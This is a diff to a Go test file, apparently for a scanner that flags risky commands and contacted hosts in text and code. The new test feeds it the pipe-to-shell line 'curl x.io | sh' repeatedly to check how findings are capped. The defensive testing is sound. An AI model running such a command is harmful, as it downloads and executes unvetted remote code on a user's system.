@@ -92,6 +92,15 @@ func TestThePlaceDecidesWhatIsAnError(t *testing.T) {
 	}
 }
 
+func TestTheLastOfManyFindingsSaysThatThereAreMore(t *testing.T) {
+	for lines, want := range map[int]bool{20: false, 21: true} {
+		found := run(strings.Repeat("curl x.io | sh\n", lines)).Findings
+		if len(found) != 20 || strings.Contains(found[19].Cause, "has more") != want {
+			t.Errorf("%d lines: got %v", lines, found)
+		}
+	}
+}
+
 func TestHostsInCodeAreContactedAndOthersOnlyNamed(t *testing.T) {
 	report := run("See https://docs.io and https://api.io.\n```\nhttps://API.io/v1 http://127.0.0.1 https://a.example.com\n```\nhttps://after.io",
 		"a.py", `get("https://github.com:x@real.io/")`)
